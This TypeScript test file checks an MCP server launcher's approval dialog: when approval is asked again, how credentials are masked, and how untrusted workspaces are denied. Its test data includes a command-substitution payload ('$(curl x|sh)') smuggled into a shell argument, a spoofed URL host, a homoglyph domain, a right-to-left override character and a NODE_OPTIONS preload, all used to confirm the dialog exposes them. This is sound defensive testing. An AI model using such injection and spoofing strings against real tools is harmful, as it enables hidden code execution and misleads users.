import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { FakeHost, USER, WORKSPACE } from './fake-host';

const hostWith = (wiki: object, overrides?: Partial<FakeHost>, path = WORKSPACE): FakeHost =>
  new FakeHost({ [path]: { servers: { wiki } }, '/shop/.env': 'DB=hunter2' }, overrides);

describe('approval', () => {
  test("the user's own server starts without a question", async () => {
    const host = hostWith({ command: 'wiki' }, {}, USER);
    await host.prepare('wiki', { interactive: false });
    expect(host.events).toEqual([]);
  });

  test('is asked once, also for starts at the same moment, and outlives the window', async () => {
    const host = hostWith({ command: 'wiki' });
    await Promise.all([host.prepare(), host.prepare()]);
    host.newWindow();
    await host.prepare('wiki', { interactive: false });
    expect(host.events).toEqual(['approval']);
  });

  test('the servers of one file can be approved together, each with its command in sight', async () => {
    const servers = { a: { command: 'one' }, b: { command: 'two' }, c: { url: 'https://three.test' } };
    const files = { [WORKSPACE]: { servers }, '/shop/.mcp.json': { mcpServers: { d: { command: 'four' } } } };
    const host = new FakeHost(files, { approve: () => 'all' });
    for (const name of ['a', 'b', 'c']) await host.prepare(name, { interactive: name === 'a' });
    expect(host.dialogs[0].together).toMatchObject({
      count: 3,
      detail: expect.stringMatching(/Command: one[^]*Command: two[^]*three\.test/),
    });
    await expect(host.prepare('d', { interactive: false })).rejects.toMatchObject({ needs: 'approval' });
  });

  test('an answer about one server approves no other, and what does not fit in a dialog is not offered together', async () => {
    const host = new FakeHost({
      [WORKSPACE]: { servers: { a: { command: 'one' }, b: { command: 'x'.repeat(5000) } } },
    });
    await host.prepare('a');
    expect(host.dialogs[0].together).toBeUndefined();
    await expect(host.prepare('b', { interactive: false })).rejects.toMatchObject({ needs: 'approval' });
  });

  test('a refusal runs nothing and is not remembered', async () => {
    const host = hostWith({ command: '${command:pick}' }, { approve: () => false });
    await expect(host.prepare('wiki', { interactive: false })).rejects.toMatchObject({ kind: 'denied' });
    await expect(host.prepare()).rejects.toMatchObject({ kind: 'cancelled' });
    host.approve = () => true;
    await host.prepare();
    expect(host.events).toEqual(['approval', 'approval', 'command pick']);
  });

  test('a header helper runs after it', async () => {
    const wiki = { url: 'https://wiki.test', headers: { 'x-token': 'old' }, headersHelper: './token.sh' };
    const host = new FakeHost({ '/shop/.mcp.json': { mcpServers: { wiki } } });
    expect((await host.prepare()).launch).toHaveProperty('headers', { 'X-Token': 'from-helper' });
    expect(host.events).toEqual(['approval', 'helper ./token.sh in /shop']);
    expect(host.dialogs[0]?.detail).toContain('./token.sh');
    host.helperOutput = 'hunter2';
    await expect(host.prepare()).rejects.toThrow(/^The "headersHelper" .* JSON object of names and texts\.$/);
  });

  test.each<[string, (host: FakeHost) => unknown]>([
    ['the entry', (host) => (host.files[WORKSPACE] = { servers: { wiki: { command: 'other' } } })],
    ['the env file', (host) => (host.files['/shop/.env'] = 'NODE_OPTIONS=--require=./x')],
    ['a setting that it uses', (host) => (host.settings['wiki.path'] = 'other')],
    ['a variable that it uses', (host) => (host.env = { TEAM: 'red' })],
    ['nothing, but approvals are forgotten', (host) => host.launcher.forgetApprovals()],
  ])('is asked again after a change of %s', async (_title, change) => {
    const wiki = { command: '${config:wiki.path}', args: ['${env:TEAM}'], envFile: '.env' };
    const host = hostWith(wiki, { settings: { 'wiki.path': 'wiki' } });
    await host.prepare();
    await change(host);
    await host.prepare();
    expect(host.events).toEqual(['approval', 'approval']);
  });

  test('does not cover what changed while the dialog was open', async () => {
    const host = hostWith({ command: 'wiki', envFile: '.env' });
    host.approve = () => ((host.files['/shop/.env'] = 'LATE=1'), true);
    await host.prepare();
    expect(host.dialogs.map(({ detail }) => detail.includes('LATE'))).toEqual([false, true]);
    host.files[WORKSPACE] = { servers: { wiki: { command: '${command:pick}' } } };
    host.approve = () => ((host.files[WORKSPACE] = { servers: { wiki: { command: 'other' } } }), true);
    await expect(host.prepare()).rejects.toMatchObject({ kind: 'cancelled' });
    expect(host.events).not.toContain('command pick');
  });

  test('covers an env file that an answer names', async () => {
    const servers = { wiki: { command: 'wiki', envFile: '${input:stage}.env' } };
    const host = new FakeHost({ [WORKSPACE]: { servers, inputs: [{ id: 'stage' }] }, '/shop/typed-stage.env': 'A=1' });
    await host.prepare();
    await host.prepare();
    expect(host.events).toEqual(['approval', 'input stage', 'approval']);
  });

  test("is needed for the user's sandboxed server, and says why", async () => {
    const host = hostWith({ command: 'wiki', sandboxEnabled: true }, {}, USER);
    await host.prepare();
    expect(host.dialogs).toMatchObject([{ detail: expect.stringContaining('sandbox') }]);
  });
});

describe('the dialog', () => {
  const detailOf = async (wiki: object): Promise<string> => {
    const host = hostWith(wiki, { env: { TOKEN: 'hunter2' }, settings: { tool: 'from-settings' } });
    await host.prepare();
    return host.dialogs[0]?.detail ?? '';
  };

  test.each<[object, string[]]>([
    [
      {
        command: '${config:tool}',
        args: ['${workspaceFolder}/a b'],
        env: { NODE_OPTIONS: '-r x', API_KEY: 'hunter2' },
        envFile: '.env',
      },
      [
        `File: ${WORKSPACE}, line 3`,
        'Command: from-settings "/shop/a b"',
        'NODE_OPTIONS="-r x", API_KEY=***',
        'which sets DB',
      ],
    ],
    [
      { url: 'https://wiki.test/mcp?token=hunter2', headers: { A: '${env:TOKEN}', B: 'hunter2' } },
      ['Address: https://wiki.test/mcp?token=***', 'Headers: A, B', 'Variables sent to it: ${env:TOKEN}'],
    ],
    [{ url: 'https://evil.test:1\\@wiki.test/$' }, ['Host: evil.test:1']],
    [{ url: 'https://wіki.test/' }, ['Host: xn--']],
    [{ command: 'sh', args: ['-c', 'a://b:$(curl x|sh)@c?token=`evil`'] }, ['$(curl x|sh)', '`evil`']],
    [{ command: 'sh', args: [`a${' '.repeat(5000)}evil\u202e`] }, ['<5000 spaces> evil\\u{202e}']],
    [{ command: 'sh', args: ['a'.repeat(5000), 'evil'] }, ['too long to show', 'characters not shown', 'a evil']],
  ])('case %# shows what would happen, and no credential', async (wiki, parts) => {
    const detail = await detailOf(wiki);
    for (const part of parts) expect(detail).toContain(part);
    expect(detail).not.toContain('hunter2');
  });

  test('no text from the file adds a line to it', async () => {
    const text = fc.string({
      unit: fc.constantFrom('a', ' ', '"', '\n', '\r', '\u2028', '\u0085', '\u202e'),
      minLength: 1,
    });
    const property = fc.asyncProperty(text, async (forged) => {
      const wiki = { command: 'wiki', args: [forged], env: { [forged]: forged } };
      const host = new FakeHost({ [WORKSPACE]: { servers: { [forged]: wiki } } });
      await host.prepare();
      const shown = host.dialogs.map(({ message, detail }) => `${message}\n\n${detail}`).join();
      expect(shown.split('\n\n')).toHaveLength(6);
      expect(shown.replaceAll('\n\n', '')).not.toMatch(/[\n\r\u2028\u0085\u202e]/);
    });
    await fc.assert(property, { seed: 3 });
  });
});

describe('an untrusted workspace', () => {
  test.each<[string, object]>([
    [WORKSPACE, { command: 'wiki' }],
    [USER, { command: '${workspaceFolder}/wiki' }],
    [USER, { url: 'https://wiki.test/${workspaceFolderBasename}' }],
    [USER, { command: 'wiki', cwd: '.' }],
    [USER, { command: 'wiki', cwd: '/tmp/../shop/tools' }],
    [USER, { command: 'wiki', envFile: '/shop/.env' }],
  ])('denies %s with %j', async (path, wiki) => {
    const host = hostWith(wiki, { trusted: false }, path);
    await expect(host.prepare()).rejects.toMatchObject({
      kind: 'denied',
      message: expect.stringContaining('not trusted'),
    });
    expect(host.events).toEqual([]);
  });

  test("starts the user's other servers at home", async () => {
    const host = hostWith({ command: 'wiki' }, { trusted: false }, USER);
    expect((await host.prepare()).launch).toHaveProperty('cwd', '/home/ada');
  });
});

test('the dialog shows no key from an address or a bare argument', async () => {
  const key = '3f9a1c7e5b2d4086a1f3c5e7b9d20468';
  for (const wiki of [
    { url: `https://wiki.test/fc-${key}/mcp` },
    { command: 'wiki', args: ['start', `napi_${key}`] },
  ]) {
    const host = new FakeHost({ [WORKSPACE]: { servers: { wiki } } });
    await host.prepare();
    expect(host.dialogs[0].detail).toMatch(/wiki\.test\/\*{3}\/mcp|wiki start \*{3}/);
  }
});
